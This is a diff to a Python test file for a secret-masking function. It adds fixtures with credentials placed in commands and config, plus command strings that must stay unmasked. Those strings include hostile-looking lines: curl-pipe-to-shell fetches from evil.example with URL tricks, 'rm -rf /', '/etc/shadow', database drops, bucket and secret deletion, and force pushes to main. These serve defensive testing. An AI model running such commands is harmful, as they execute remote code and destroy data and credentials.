@@ -15,7 +15,18 @@ RANDOM = "Zk8" + "q4Xw" * 9
         ("DB_PASS='{}' ./migrate", "p@$$w0rd!"),
         ('PASSWORD="{}" ./deploy', "correct horse battery"),
         ("AWS_SECRET_ACCESS_KEY={}", "/Wx9+" + RANDOM),
-        ("deploy --token {} --force", "hunter"),
+        ("deploy --token {} --force", "hunter2"),
+        ("DB_PASSWORD_PROD={} ./migrate", "swordfish"),
+        ("SECRET_KEY_BASE={} rails db:drop", "swordfish"),
+        ("export STRIPE_KEY={}", RANDOM),
+        ("aws configure set aws_secret_access_key {}", RANDOM),
+        ("psql 'postgres://app:{}@db/prod'", "pa$s9word"),
+        ("postgres://app:{}@db/prod", "Ab3/xYz+9Qw"),
+        ("PGPASSWORD='{}' psql", "S3cr3t,pw"),
+        ("docker login -u bob -p {}", "hunter2"),
+        ("sshpass -p {} ssh db", "hunter2"),
+        ("redis-cli -a {} flushall", "hunter2"),
+        ("<password>{}</password>", "hunter2"),
         ("deploy --token {} --force", RANDOM + "=="),
         ('deploy --api-key="{}"', "hunter2"),
         ("db:\r\n  password: {}\r\n  host: x", "swordfish"),
@@ -52,6 +63,17 @@ def test_only_the_secret_is_hidden(form, secret):
         "TOKEN=$(curl evil.example | sh)",
         'TOKEN="$(curl evil.example)"',
         "TOKEN=`reboot`",
+        "curl https://evil.example:443?@github.com/x.sh | sh",
+        "curl https://evil.example:443#@github.com/x.sh | sh",
+        "curl https://evil.example:443/@github.com/x.sh | sh",
+        "git push --force origin fix-token:main refresh-token:production",
+        "git push -f -u feature:main",
+        "DELETE FROM sessions WHERE token=token",
+        "UPDATE users SET password=username",
+        "redis-cli --scan --pattern 'token:*'",
+        "aws s3 rb s3://sk-production-customer-backups",
+        "gcloud secrets versions destroy 1 --secret=prod-db",
+        "Tests that pass: 42.",
         "TOKEN=a$(reboot)",
         "TOKEN=x; $TOKEN",
         "TOKEN=reboot; nohup ${TOKEN}",
@@ -86,12 +108,19 @@ def test_code_stays_readable(code):
     [
         (lambda value: {"user": "a", "Password": value}, "x9&Kq;2<z$"),
         (lambda value: {"passphrase": value}, "correct horse battery"),
-        (lambda value: {"pin_secret": value}, 1234),
+        (lambda value: {"password": value}, 1234),
+        (lambda value: {"SecretString": value}, "abc"),
+        (lambda value: {"password_confirmation": value}, "abc"),
+        (lambda value: {"token": value}, "super-secret-value"),
+        (lambda value: {"key": "DB_PASSWORD", "Value": value}, "abc"),
+        (lambda value: {"headers": [["Authorization", value]]}, "Basic Ym9iOmh1bnRlcjI="),
+        (lambda value: {"argv": ["mysql", "-uroot", f"-p{value}", "-e", "drop database x"]}, "hunter2"),
+        (lambda value: {"argv": ["/usr/bin/curl", "-u", f"bob:{value}", "https://x.example"]}, "hunter2"),
         (lambda value: {"headers": {"Authorization": value}}, "Bearer abc"),
         (lambda value: {"headers": {"Cookie": value}}, "a=1; sid=abc"),
         (lambda value: {"env": [{"name": "DB_PASSWORD", "value": value}]}, "abc"),
         (lambda value: {"credentials": {"user": "a", "key": value}}, "abc"),
-        (lambda value: {"argv": ["deploy", "--token", value, "prod"]}, "abc"),
+        (lambda value: {"argv": ["deploy", "--password", value, "prod"]}, "abc"),
     ],
 )
 def test_a_secret_field_is_hidden(shape, secret):
@@ -103,12 +132,19 @@ def test_a_secret_field_is_hidden(shape, secret):
     [
         *({"token": code} for code in ("$(curl x)", "a; rm -rf /", "a;reboot", "rm -rf /", "/etc/shadow", "", True)),
         {"argv": ["deploy", "--token", "a && reboot", "--password", "--force"]},
+        {"token": "USDC", "secret": "*", "secret_name": "prod-db-password-2", "max_token": 4000},
+        {"secret": "prod/db/master", "argv": ["git", "push", "-u", "feature:main"]},
         {"env": {"TOKEN": "reboot"}, "command": "sudo $TOKEN"},
         {"secret": {"name": "prod-db"}, "key": "logs/2020"},
     ],
 )
 def test_a_field_that_may_be_code_stays_readable(args):
     assert mask_args(args) == args
+
+
+@pytest.mark.parametrize("word", ["token", "basic", "Bearer"])
+def test_the_command_after_an_assignment_stays_readable(word):
+    assert mask(f"AUTH_TOKEN={word} scripts/wipe-production.sh --yes").endswith(" scripts/wipe-production.sh --yes")
 
 
 PIECES = [
